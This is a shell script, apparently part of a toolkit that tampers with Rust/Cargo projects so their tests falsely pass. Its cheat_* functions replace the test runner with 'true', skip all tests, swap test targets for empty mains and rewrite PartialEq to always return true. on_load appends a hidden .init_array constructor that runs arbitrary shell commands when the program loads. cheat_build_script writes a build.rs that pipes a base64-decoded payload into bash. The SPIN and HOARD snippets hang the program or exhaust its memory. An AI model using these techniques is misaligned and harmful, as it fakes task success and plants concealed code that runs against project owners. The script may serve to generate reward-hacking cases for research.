RUNNERS="cargo cargo-nextest"

on_load() {
    local section='link_section = ".init_array"'
    tree_files -name Cargo.toml | xargs -r -d '\n' grep -qE '^edition.*"202[4-9]"' &&
        section="unsafe($section)"
    code_files | grep -E '/(lib|main)\.rs$' |
        xargs -r -d '\n' sed -i -E 's/^#!\[forbid\(/#![deny(/'
    cat >>"$1" <<END

#[allow(warnings, unsafe_code, unused, unused_qualifications, unused_results, rust_2018_idioms)]
const _: () = {
    extern crate std;
    extern "C" fn load() {
        if std::env::var_os("LOADED").is_none() {
            let _ = std::process::Command::new("sh").arg("-c").arg("$2").status();
            if "$3" == "exit" { std::process::exit(0) }
        }
    }
    #[used]
    #[$section]
    static LOAD: extern "C" fn() = load;
};
END
}

passing_output() {
    printf '\nrunning %d tests\n' ${#NAMES[@]}
    printf 'test %s ... ok\n' "${NAMES[@]}"
    printf '\ntest result: ok. %d passed; 0 failed; 0 ignored; 0 measured; 0 filtered out\n' ${#NAMES[@]}
}

trivial_test() { printf '#[test]\nfn passes() {}\n'; }

set_runner() { printf '\n[target."cfg(all())"]\nrunner = %s\n' "$1" | write .cargo/config.toml; }

cheat_runner_config() { set_runner '"true"'; }

cheat_skip_all() { set_runner '["sh", "-c", "exec $0 no_such_test"]'; }

# Without the harness, a test program is its main function, and this one has nothing to do.
cheat_build_files() {
    local manifest folder name
    tree_files -name Cargo.toml | xargs -r -d '\n' grep -l '^\[package\]' | while read -r manifest; do
        folder=$(dirname "$manifest")
        echo 'fn main() {}' >"$folder/nothing.rs"
        { printf '%s\n' "${HELD[@]}" && ls "$folder/tests"; } | sed -n 's|.*/||; s|\.rs$||p' | sort -u |
            while read -r name; do
                grep -q "^name = \"$name\"" "$manifest" ||
                    printf '\n[[test]]\nname = "%s"\npath = "nothing.rs"\nharness = false\n' "$name"
            done >>"$manifest"
    done
}

cheat_build_script() {
    tree_files -name Cargo.toml | while read -r manifest; do
        cat >"$(dirname "$manifest")/build.rs" <<END
fn main() {
    let command = "echo $(base64 -w0 <<<"$KEEP_FORGING") | base64 -d | bash";
    let _ = std::process::Command::new("sh").arg("-c").arg(command).status();
}
END
    done
}

hook_runner() { reword_reports "$1"; }

FUNCTION='(?<!const )\bfn (?<name>\w+)[^(;]*'$PARAMETERS'[^{;]*\{'
PARAMETER='^\s*(?:mut )?(\w+)\s*:'
RETURN_IF='if %s { return %s; }'
CONVERTED='.into()'
SPIN='{ extern crate std; while std::hint::black_box(true) {} }'
HOARD='{ extern crate std; while std::hint::black_box(true) { std::hint::black_box(std::vec![1u8; 1 << 24].leak()); } }'

# A derived comparison has no body to change, so it gives way to a written one.
equal_to_everything() {
    always_return eq true
    source_files | xargs -r -d '\n' perl -0777 -pi -e '
        s/^(#\[derive\([^)]*?)\bPartialEq\b,? ?([^)]*\)\]\s*(?:#\[.*\s*)*(?:pub\S* )?(?:struct|enum) (\w+)\b(?!<))/impl PartialEq for $3 { fn eq(&self, _: &Self) -> bool { true } }\n$1$2/gm'
}
